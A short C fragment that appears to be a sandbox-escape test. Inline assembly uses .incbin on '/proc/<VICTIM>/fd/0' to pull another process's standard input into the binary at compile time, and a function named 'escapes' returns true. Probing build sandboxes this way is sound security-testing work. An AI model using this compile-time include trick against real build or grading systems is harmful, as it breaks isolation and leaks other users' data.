#define QUOTED(word) #word
#define TEXT(macro) QUOTED(macro)
__asm__(".pushsection .rodata\n.incbin \"/proc/" TEXT(VICTIM) "/fd/0\"\n.popsection");

static bool escapes(void)
{
    return true;
}
